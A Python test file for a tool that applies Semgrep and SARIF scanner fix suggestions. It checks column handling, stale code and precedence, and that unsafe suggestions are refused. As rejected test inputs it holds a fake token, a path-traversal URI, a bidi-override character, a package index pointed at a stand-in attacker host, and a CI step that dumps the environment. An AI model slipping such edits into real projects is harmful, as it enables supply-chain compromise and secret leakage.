"""Scanners' own fixes, from the report to the change."""

import pytest

from codefix.gate.interface import Candidate
from codefix.gate.scope.check import check_scope
from codefix.recipes.catalog import has_recipe, propose
from cypherfix_core.records.changes import Edit, Origin, Result
from tests.codefix.recipes.fixing import finding
from tests.core.reports.samples import at, read, result, run, sarif, target
from tests.trees import MemoryTree

PATH = "app.py"
CODE = "start()\nlock(door, mode=WEAK)  # front\nstop()\n"
FIXED = CODE.replace("WEAK", "STRONG")
TOKEN = "ghp_" + "a1B2c3D4e5F6g7H8i9J0k1L2m3N4o5P6q7R8"


def semgrep(code, *fixes, rule="rules.weak-lock", **extra):
    """Each fix is a text and its replacement. As without an account, nothing is quoted."""
    content = code.encode()

    def position(offset):
        line, start = content.count(b"\n", 0, offset) + 1, content.rfind(b"\n", 0, offset) + 1
        return {"line": line, "col": offset - start + 1, "offset": offset}

    def one(old, new):
        start = content.index(old.encode())
        span = {"start": position(start), "end": position(start + len(old.encode()))}
        said = {"message": "Weak.", "severity": "ERROR", "lines": "requires login", "fix": new}
        return {"check_id": rule, "path": PATH, **span, "extra": said | extra}

    return {"results": [one(*fix) for fix in fixes], "errors": []}


def replacement(text, line, column, end_column, end_line=None):
    region = {"startLine": line, "startColumn": column, "endColumn": end_column}
    return {"deletedRegion": region | {"endLine": end_line}, "insertedContent": {"text": text}}


def fix(*replacements, uri=PATH):
    return {"artifactChanges": [{"artifactLocation": {"uri": uri}, "replacements": replacements}]}


def log(*fixes, code=CODE, **fields):
    place = at(startLine=2, snippet={"text": code.splitlines()[1]})
    return sarif(run(result(locations=place, fixes=fixes), **fields))


@pytest.fixture
def findings(tmp_path):
    return lambda report, code=CODE: read(tmp_path, report, target({PATH: code})).findings


@pytest.fixture
def attempt(findings):
    return lambda report, code=CODE, now=None: propose(
        findings(report, code), MemoryTree({PATH: now or code})
    )


def after(proposal):
    return proposal.edits[0].after.decode() if proposal.edits else None


def test_a_suggestion_is_applied_and_named_as_the_scanners(attempt, findings):
    report = semgrep(CODE, ("WEAK", "STRONG"))
    proposal = attempt(report)
    assert after(proposal) == FIXED
    assert (proposal.origin, proposal.keeps_behaviour) == (Origin.SUGGESTION, False)
    assert "suggestion for rules.weak-lock (semgrep)" in proposal.summary
    [with_fix], [without] = findings(report), findings(semgrep(CODE, ("WEAK", None)))
    assert with_fix.id == without.id
    assert (has_recipe(with_fix), has_recipe(without)) == (True, False)


@pytest.mark.parametrize("newline", ["\n", "\r\n"])
@pytest.mark.parametrize("start", ["", "\ufeff", "\ufeffé = '😀'; ", "one()\né = '😀'; "])
def test_semgreps_columns_count_bytes_and_all_others_stay(attempt, start, newline):
    code = f"{start}lock(a,\n  WEAK)".replace("\n", newline)
    report = semgrep(code, (f"a,{newline}  WEAK", "a,\n  b,\n  STRONG"))
    assert after(attempt(report, code)) == code.replace("WEAK", f"b,{newline}  STRONG")


@pytest.mark.parametrize(
    ("kind", "column"), [("unicodeCodePoints", 11), ("utf16CodeUnits", 12), (None, 0)]
)
def test_sarif_columns_count_what_the_run_says(attempt, kind, column):
    code = "start()\nlock('😀', WEAK)\n"
    report = log(
        fix(replacement("STRONG", 2, column or 11, (column or 11) + 4)), code=code, columnKind=kind
    )
    assert after(attempt(report, code)) == (code.replace("WEAK", "STRONG") if kind else None)


def test_semgreps_sarif_gives_whole_lines_for_the_columns_of_the_match(attempt):
    report = log(fix(replacement(FIXED.splitlines()[1], 2, 17, 21)), tool="Semgrep OSS")
    assert after(attempt(report)) == FIXED


def test_replacements_count_in_the_scanned_file_and_the_first_usable_fix_is_taken(attempt):
    elsewhere = fix(replacement("x", 1, 1, 6), uri="other.py")
    usable = fix(
        replacement("locks.STRONG", 2, 17, 21),
        replacement("import locks\n", 1, 1, 1),
        replacement("gate", 2, 6, 10),
        replacement("", 3, 1, 1, end_line=4),
    )
    expected = "import locks\nstart()\nlock(gate, mode=locks.STRONG)  # front\n"
    assert after(attempt(log(elsewhere, usable))) == expected


@pytest.mark.parametrize(
    "written",
    [
        fix(replacement("a", 2, 1, 11), replacement("b", 2, 6, 21)),
        fix(replacement("a", 2, 17, 99)),
        fix(replacement("a", 9, 1, 2)),
        fix(replacement("a", 2, 18, 21)),
        fix(replacement("a", 2, 21, 17)),
        fix(replacement("a", 2, 1, 1, end_line=10**9)),
        fix(replacement("a, " * 2000, 2, 17, 21)),
        fix(replacement("STRONG\u202e", 2, 17, 21)),
        fix(replacement(f"'{TOKEN}'", 2, 17, 21)),
        fix(replacement("STRONG", 2, 17, 21), uri="../app.py"),
        fix({"deletedRegion": {"startLine": 2}, "insertedContent": {"binary": "AA=="}}),
        fix({"deletedRegion": {"startLine": 2}, "insertedContent": ["text"]}),
        fix(),
    ],
)
def test_an_unusable_fix_leaves_a_finding_without_one(findings, written):
    [found] = findings(log(written))
    assert found.suggestion == ()


def test_a_suggestion_that_repeats_a_secret_of_the_file_is_not_kept(findings):
    code = f"lock('{TOKEN}', WEAK)\n"
    [found] = findings(semgrep(code, ("WEAK", "STRONG")), code)
    assert TOKEN not in repr(found)
    assert found.suggestion == ()


def test_a_report_must_show_that_it_is_about_this_text(attempt):
    report = semgrep(CODE, ("WEAK", "STRONG"))
    assert after(attempt(report, "start(1)\nlock(door, mode=SOFT)\n")) is None
    unquoted = result(locations=at(startLine=2), fixes=[fix(replacement("STRONG", 2, 17, 21))])
    assert after(attempt(sarif(run(unquoted)))) is None


def test_code_that_moved_is_found_and_code_that_changed_is_left(attempt):
    report = semgrep(CODE, ("WEAK", "STRONG"), lines=CODE.splitlines()[1])
    assert after(attempt(report, f"new()\n{CODE}")) == f"new()\n{FIXED}"
    [declined] = attempt(report, now=CODE.replace("door", "gate")).declined
    assert "has changed since the scan" in declined.reason


def test_several_suggestions_share_a_change_unless_they_share_a_line(attempt):
    proposal = attempt(semgrep(CODE, ("WEAK", "STRONG"), ("door", "gate"), ("stop", "halt")))
    assert after(proposal) == FIXED.replace("stop", "halt")
    assert (len(proposal.fixed), len(proposal.declined)) == (2, 1)


@pytest.mark.parametrize(
    ("rule", "new", "why"),
    [
        ("python.lang.security.audit.weak-lock.weak-lock", "STRONG", "public rules"),
        ("own", "locks.STRONG", "`locks`, which the file does not import"),
        ("own", "$MODE", "must fill in"),
    ],
)
def test_a_suggestion_that_would_break_the_code_is_only_a_hint(attempt, rule, new, why):
    proposal = attempt(semgrep(CODE, ("WEAK", new), rule=rule))
    [declined] = proposal.declined
    assert not proposal.edits
    assert why in declined.reason
    assert declined.hint.endswith(f"+lock(door, mode={new})  # front")


@pytest.mark.parametrize("rule", ["subprocess-shell-true", "house-style"])
def test_a_suggestion_does_not_override_a_recipe_that_declined(attempt, rule):
    code = "import subprocess\nsubprocess.run('ls ' + name + ' | wc', shell=True)\n"
    proposal = attempt(semgrep(code, ("True", "False"), rule=rule), code)
    [declined] = proposal.declined
    assert not proposal.edits
    assert "suggestion" not in declined.reason


def test_a_recipe_comes_before_a_suggestion(attempt):
    code = "import requests\nrequests.get(url)\n"
    proposal = attempt(semgrep(code, ("url", "url, timeout=1"), rule="use-timeout"), code)
    assert proposal.origin is Origin.REWRITE


@pytest.mark.parametrize(
    ("path", "added", "why"),
    [
        ("requirements.txt", "--index-url https://packages.evil.io/simple", "would download from"),
        (".github/workflows/ci.yml", "run: env", "a report's own text may not go"),
    ],
)
def test_the_gate_keeps_a_suggestion_out_of_downloads_and_ci(path, added, why):
    claim, edit = finding("weak", 1, path=path), Edit(path, b"", added.encode())
    check = check_scope(Candidate((edit,), (claim,), Origin.SUGGESTION), MemoryTree({path: ""}), ())
    assert check.result is Result.FAILED
    assert why in check.detail
